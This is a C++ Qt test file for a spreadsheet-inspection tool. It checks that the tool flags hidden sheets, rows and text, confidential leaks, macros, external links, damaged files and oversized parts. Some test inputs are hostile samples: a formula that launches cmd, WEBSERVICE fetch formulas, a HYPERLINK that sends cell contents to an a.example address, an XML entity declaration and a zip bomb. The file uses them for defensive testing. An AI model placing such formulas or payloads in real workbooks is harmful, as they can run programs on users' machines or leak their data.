#include "Samples.h"
#include "inspect/Check.h"
#include "inspect/FileType.h"
#include "inspect/Rebuild.h"
#include "inspect/RowPager.h"
#include "inspect/sources/SourceTables.h"
#include "inspect/table/Narrow.h"
#include "inspect/workbook/SerialDate.h"
#include "inspect/workbook/WorkbookRows.h"

#include <QRandomGenerator>

namespace countersign::test {

class WorkbookTest : public QObject {
    Q_OBJECT

    static Inspection checkBook(const QByteArray& bytes, const ContentRule& rule = {},
                                const QString& name = "a.xlsx")
    {
        return checkGuarded(bytes, name, rule);
    }

    static QString asInput(const QByteArray& workbook, const QString& sheet = {})
    {
        const std::vector<WantedColumn> columns{{"item", {}}, {"value", {}}};
        QByteArray out;
        const auto result = tableOf(sourceOf(workbook), {columns, sheet}).and_then([&](const Source& table) {
            return narrowTable(table, columns, [&](QByteArrayView bytes) {
                out.append(bytes);
                return Result<>();
            });
        });
        return result ? QString::fromUtf8(out) : result.error().message;
    }

private slots:
    void findsWhatASpreadsheetWouldNotShow_data()
    {
        QTest::addColumn<QString>("edit");
        QTest::addColumn<QString>("patch");
        QTest::addColumn<QString>("codes");
        const auto edited = [](const char* name, const char* edit, const char* codes) {
            QTest::newRow(name) << edit << "" << codes;
        };
        const auto patched = [](const char* name, const QString& patch, const char* codes) {
            QTest::newRow(name) << "" << patch << codes;
        };
        const auto inSheet = [](const char* from, const char* to) {
            return QString("swap('xl/worksheets/sheet1.xml', '%1', '%2')").arg(from, to);
        };
        const auto linked = [](const char* kind, const char* attributes) {
            return QString("parts['xl/x.xml'] = b'<a/>'; swap('xl/_rels/workbook.xml.rels', '</Rel', "
                           "'<Relationship Id=\"x\" Type=\"a/%1\" %2/></Rel')")
                .arg(kind, attributes);
        };

        edited("plain", "", "");
        edited(
            "ordinary extras",
            "sheet['B4'] = '=SUM(B2:B3)&\"|\"'; sheet['A2'].hyperlink = 'https://a.example/'; "
            "sheet.auto_filter.ref = 'A1:B3'\n"
            "sheet.oddFooter.center.text = 'Draft'; sheet.merge_cells('A5:B5'); book.create_sheet('Empty')",
            "");
        edited("hidden sheet", "book.create_sheet('S').sheet_state = 'hidden'", "hidden.sheet");
        edited("very hidden sheet", "book.create_sheet('S').sheet_state = 'veryHidden'", "hidden.sheet");
        edited("hidden row", "sheet.row_dimensions[2].hidden = True", "hidden.rows");
        edited("low row", "sheet.row_dimensions[2].height = 0.5", "hidden.rows");
        edited("low empty row", "sheet.row_dimensions[9].height = 0.5", "");
        edited("hidden column", "sheet.column_dimensions['B'].hidden = True", "hidden.columns");
        edited("narrow column", "sheet.column_dimensions['B'].width = 0.1", "hidden.columns");
        edited("blanking format", "sheet['B2'].number_format = ';;;'", "hidden.text");
        edited("format that blanks negatives", "sheet['B2'].number_format = '0;;0'", "hidden.text");
        edited("format that replaces", "sheet['B3'].number_format = '\"n/a\"'", "hidden.value");
        edited(
            "accounting format",
            R"(sheet['A2'].number_format = sheet['B2'].number_format = '_(* #,##0_);_(* (#,##0);_(* "-"_);_(@_)')",
            "");
        edited("white headings of a table",
               "sheet['A1'].font = Font(color='FFFFFF'); "
               "sheet.add_table(openpyxl.worksheet.table.Table(displayName='T', ref='A1:B3'))",
               "");
        edited("link from a cell", "sheet['B4'] = '=HYPERLINK(A2,\"go\")'", "active.formula");
        edited("fixed link", "sheet['B4'] = '=HYPERLINK(\"https://a.example/\",A2)&SUM(T[In|Out])'", "");
        edited("rule that fetches",
               "sheet.conditional_formatting.add('A2', "
               "openpyxl.formatting.rule.FormulaRule(['WEBSERVICE(A2)']))",
               "active.formula");
        edited("white on nothing", "sheet['A2'].font = Font(color='FFFFFF')", "hidden.text");
        edited("white on blue",
               "sheet['A2'].font = Font(color='FFFFFF'); sheet['A2'].fill = PatternFill('solid', '0000FF')",
               "");
        edited("blue on blue",
               "sheet['A2'].font = Font(color='0000FF'); sheet['A2'].fill = PatternFill('solid', '0000FF')",
               "hidden.text");
        edited("tiny", "sheet['A2'].font = Font(size=1)", "hidden.text");
        edited("conditionally white",
               "sheet.conditional_formatting.add('A2', openpyxl.formatting.rule.FormulaRule(['1'], "
               "font=Font(color='FFFFFF')))",
               "hidden.text");
        edited("comment", "sheet['A2'].comment = openpyxl.comments.Comment('Ask', 'x')", "hidden.comment");
        edited("formula that fetches", "sheet['B4'] = '=WEBSERVICE(A2)'", "active.formula");
        edited("formula that starts a program", "sheet['B4'] = '=cmd|x!A0'", "active.formula");
        edited("link built from a cell", "sheet['B4'] = '=HYPERLINK(\"https://a.example/?\"&A2)'",
               "active.formula");
        edited("chart", "sheet.add_chart(openpyxl.chart.BarChart())", "");
        edited("leak in a chart's title",
               "c = openpyxl.chart.BarChart(); c.title = 'AC-7731-90412'; sheet.add_chart(c)",
               "leak.confidential");
        edited("leak in a cell", "sheet['A2'] = 'AC-7731-90412'", "leak.confidential");
        edited("leak in a sheet's name", "sheet.title = 'AC-7731-90412'", "leak.confidential");
        edited("leak in the properties", "book.properties.description = 'AC-7731-90412'",
               "leak.confidential");
        edited("leak in a link", "sheet['A2'].hyperlink = 'https://a.example/AC-7731-90412'",
               "leak.confidential");

        patched("under a merge",
                inSheet("</sheetData>", "</sheetData><mergeCells><mergeCell ref=\"A2:B2\"/></mergeCells>"),
                "hidden.text");
        patched("XML comment", inSheet("<sheetData>", "<!-- AC-7731-90412 --><sheetData>"),
                "hidden.text leak.confidential");
        patched("unused string",
                linked("sharedStrings", "Target=\"x.xml\"")
                    + "; parts['xl/x.xml'] = b'<sst><si><t>AC-7731-90412</t></si></sst>'",
                "hidden.text leak.confidential");
        patched("part that nothing refers to", "parts['xl/more.xml'] = b'<a/>'", "uninspected.unsupported");
        patched("sheet that is not listed", linked("worksheet", "Target=\"x.xml\""),
                "uninspected.unsupported");
        patched("macros", linked("vbaProject", "Target=\"x.xml\""), "active.macro");
        patched("pivot cache", linked("pivotCacheRecords", "Target=\"/xl/x.xml\""), "hidden.pivot_cache");
        patched("embedded file", linked("oleObject", "Target=\"../xl/x.xml\""), "hidden.attachment");
        patched("another workbook", linked("externalLink", "Target=\"x.xml\""), "link.workbook");
        patched("row inside a cell", inSheet("<v>2</v>", "<v>2</v><row/>"), "uninspected.damaged");
        patched("tiny run", inSheet("<t>nut</t>", "<r><rPr><sz val=\"1\"/></rPr><t>nut</t></r>"),
                "hidden.text");
        patched("text outside any string",
                linked("sharedStrings", "Target=\"x.xml\"") + "; parts['xl/x.xml'] = b'<sst><t>a</t></sst>'",
                "hidden.text");
        patched("name that fetches",
                "swap('xl/workbook.xml', '</sheets>', '</sheets><definedName "
                "name=\"x\">WEBSERVICE(A2)</definedName>')",
                "active.formula");
        patched("one row over another", inSheet("<row r=\"3\"", "<row r=\"2\""), "uninspected.damaged");
        patched("document type", inSheet("<worksheet", "<!DOCTYPE a [<!ENTITY b \"c\">]><worksheet"),
                "uninspected.damaged");
        patched("two parts of one name", "parts['XL/workbook.xml'] = b'<a/>'", "uninspected.damaged");
        patched("bomb", "parts['xl/big.xml'] = bytes(200 << 20)", "uninspected.limit");
    }

    void findsWhatASpreadsheetWouldNotShow()
    {
        QFETCH(QString, edit);
        QFETCH(QString, patch);
        QTEST(blockingCodes(checkBook(makeWorkbook(edit, patch))), "codes");
    }

    void holdsTheContainerAndItsNameToAccount()
    {
        const QByteArray plain = makeWorkbook();
        QCOMPARE(checkBook(plain).mediaType, kXlsx);
        QCOMPARE(blockingCodes(checkBook(plain + "more")), "hidden.attachment");
        QCOMPARE(blockingCodes(checkBook(plain.chopped(100))), "uninspected.damaged");
        for (const char* name : {"a.csv", "a.xlsm", "a.exe"})
            QCOMPARE(blockingCodes(checkBook(plain, {}, name)), "type.mismatch");
        // An encrypted package is a stream of this name, in the container that xls files use.
        QByteArray locked
            = makeFile("import xlwt; book = xlwt.Workbook(); book.add_sheet('a'); book.save('out')");
        const QByteArray name
            = savedForms("EncryptedPackage")["UTF-16LE"].sliced(2).leftJustified(64, '\0') + '\x22';
        locked.replace(locked.lastIndexOf(savedForms("Workbook")["UTF-16LE"].sliced(2)), name.size(), name);
        QCOMPARE(blockingCodes(checkBook(locked)), "uninspected.encrypted");
    }

    void holdsTheFirstVisibleSheetToTheColumns()
    {
        const ContentRule rule{.key = {"item"}, .columns = {{"item"}, {"value", ValueType::Number}}};
        QCOMPARE(
            blockingCodes(checkBook(makeWorkbook("sheet.insert_rows(1, 2); sheet['A1'] = 'Title'"), rule)),
            "");
        QCOMPARE(blockingCodes(checkBook(makeWorkbook("book.create_sheet('More').append(['x'])"), rule)),
                 "schema.columns");
        const Finding bad = checkBook(makeWorkbook("sheet['B3'] = 'two'"), rule).findings.at(0);
        QCOMPARE(bad.where, "sheet \"Prices\", row 3, column B");
        QCOMPARE(std::pair(bad.table, bad.row), std::pair(0LL, 1LL));
    }

    void valuesComeOutAsTheyAreMeant()
    {
        const QString values = "for v, f in [(datetime.date(2030, 1, 31), 'd-mmm'), (datetime.datetime(2030, "
                               "1, 31, 9, 30), 'dd/mm/yy h:mm'),\n"
                               "    (datetime.time(9, 30), 'h:mm'), (1.5, '[h]:mm'), (410, '00000'), (0.1 + "
                               "0.2, '0.0 \"days\"'), (0.25, '0%'),\n"
                               "    (True, 'General'), ('007; \"a\"_x000D_b', '@')]:\n"
                               "  sheet.append(['x', v]); sheet.cell(sheet.max_row, 2).number_format = f";
        const QString meant = "item,value\nbolt,-1.5\nnut,2\nx,2030-01-31\nx,2030-01-31 "
                              "09:30:00\nx,09:30:00\nx,36:00:00\nx,00410\nx,0.3\nx,0.25\n"
                              "x,TRUE\nx,\"007; \"\"a\"\"\nb\"\n";
        QCOMPARE(asInput(makeWorkbook(values)), meant);
        QCOMPARE(asInput(makeWorkbook("book.epoch = datetime.datetime(1904, 1, 1)\n" + values)), meant);
    }

    void datesAreReadHoweverTheyAreStored()
    {
        const QString dates = "sheet['B2'] = datetime.datetime(2030, 1, 31, 9, 30); sheet['B3'] = "
                              "datetime.datetime(2030, 1, 31)\n";
        const QString meant = "item,value\nbolt,2030-01-31 09:30:00\nnut,2030-01-31\n";
        QCOMPARE(asInput(makeWorkbook(dates + "book.iso_dates = True")), meant);
        // As Thai numbers its formats.
        QCOMPARE(
            asInput(makeWorkbook(dates + "sheet['B2'].number_format = sheet['B3'].number_format = 'mm-dd-yy'",
                                 R"(swap('xl/styles.xml', 'numFmtId="14"', 'numFmtId="71"'))")),
            meant);
        QCOMPARE(dateOfDay(1, false), QDate(1900, 1, 1));
        QCOMPARE(dateOfDay(61, false), QDate(1900, 3, 1));
        QCOMPARE(dateOfDay(0, true), QDate(1904, 1, 1));
    }

    void aZeroThatIsNoResultIsNotRead_data()
    {
        QTest::addColumn<QString>("edit");
        QTest::addColumn<QString>("savedAgainAs");
        QTest::addColumn<bool>("isResult");
        const QString manual = "book.set_calc_mode('manual'); ";
        const QString array = "sheet.write_array_formula('C2:D3', '{=B2:B3*{1,2}}')";
        const QString madeFromAnother
            = "sheet.write('C2', '=B2*2'); sheet.write('D2', '=C2*2'); sheet.write('C3', '=B3', None, 3)";
        const QString trulyZero = "sheet.write('D2', '=B2-2')";
        const QString besideResults = "sheet.write('D2', '=SIN(B2-2)'); sheet.write('C2', '=B2', None, 2)";
        QTest::newRow("as written") << "sheet.write('D2', '=B2*2')" << "" << false;
        QTest::newRow("calculated by hand") << manual + "sheet.write('D2', '=B2*2')" << "" << false;
        QTest::newRow("in an array") << array << "" << false;
        QTest::newRow("unchecked, and awaiting calculation") << besideResults << "" << false;
        QTest::newRow("truly zero") << trulyZero << "" << true;
        QTest::newRow("made from another, as xlsx") << madeFromAnother << "xlsx" << false;
        QTest::newRow("as xls") << "sheet.write('D2', '=B2*2')" << "xls" << false;
        QTest::newRow("truly zero, as ods") << trulyZero << "ods" << true;
        QTest::newRow("unchecked, beside results") << besideResults << "xlsx" << true;
    }

    void aZeroThatIsNoResultIsNotRead()
    {
        QFETCH(QString, edit);
        QFETCH(QString, savedAgainAs);
        QFETCH(bool, isResult);
        const QByteArray workbook = makeFile(
            "import xlsxwriter\nbook = xlsxwriter.Workbook('a.xlsx'); sheet = book.add_worksheet()\n"
            "for n, row in enumerate([['item', 'net', 'tax', 'value'], ['bolt', 2], ['nut', 3, 1, 4]]): "
            "sheet.write_row(n, 0, row)\n"
            + edit + "\nbook.close()\n"
            + (savedAgainAs.isEmpty() ? QString("os.replace('a.xlsx', 'out')")
                                      : "convert('a.xlsx', '" + savedAgainAs + "')"));
        VERIFY_CONTAINS(asInput(workbook),
                        isResult ? "bolt,0\nnut,4" : "line 2: a formula here was never calculated");
        QCOMPARE(chosenTableIn(sourceOf(workbook), {{{{"item", {}}, {"value", {}}}}}).has_value(), isResult);
        QByteArray copy;
        must(writeCleanCopy(sourceOf(workbook, "a"), appendingTo(copy)));
        VERIFY_CONTAINS(asInput(copy), isResult ? "bolt,0\n" : "bolt,(never calculated)\n");
    }

    void anInputsSheetIsNamedOrBeyondDoubt()
    {
        const QString prices = "item,value\nbolt,-1.5\nnut,2\n";
        QCOMPARE(asInput(makeWorkbook(
                     "book.create_sheet('Cover', 0).append(['Read me']); sheet.move_range('A1:B3', 3, 1)")),
                 prices);
        const QByteArray twins = makeWorkbook("book.copy_worksheet(sheet)['B3'] = 9");
        VERIFY_CONTAINS(asInput(twins), "several of its sheets");
        QCOMPARE(asInput(twins, "PRICES"), prices);
        VERIFY_CONTAINS(asInput(twins, "Costs"), "no sheet \"Costs\"");
        VERIFY_CONTAINS(asInput(makeWorkbook("sheet['B9'] = '=B2'")),
                        "line 9: a formula here was never calculated");
    }

    void anyPageReadsBackWithItsRowsOwnNumbers()
    {
        const Source source
            = sourceOf(makeWorkbook("for n in range(500): sheet.cell(10 + 2 * n, 1, n)"), "a.xlsx");
        QCOMPARE(must(checkFile(source, {}, {})).tables.at(0).rowCount, 502);
        const Page page = must(RowPager({source}, {}).rows({500, 10}));
        QCOMPARE(page.rows, Rows({{"498"}, {"499"}}));
        QCOMPARE(page.notes.at(1).number, 1008);
    }

    void aCorruptedWorkbookIsNeverCleanWithOtherValues()
    {
        QRandomGenerator random(6);
        const QByteArray sound = makeWorkbook();
        for (int round = 0; round < 600; ++round) {
            QByteArray bytes = sound;
            bytes[random.bounded(bytes.size())] = static_cast<char>(random.bounded(256));
            if (!isBlocking(checkBook(bytes).findings))
                QCOMPARE(must(RowPager({sourceOf(bytes, "a.xlsx")}, {}).rows({0, 10})).rows,
                         Rows({{"bolt", "-1.5"}, {"nut", "2"}}));
        }
    }
};

const bool kWorkbookSuite = registerSuite<WorkbookTest>();

} // namespace countersign::test

#include "WorkbookTest.moc"
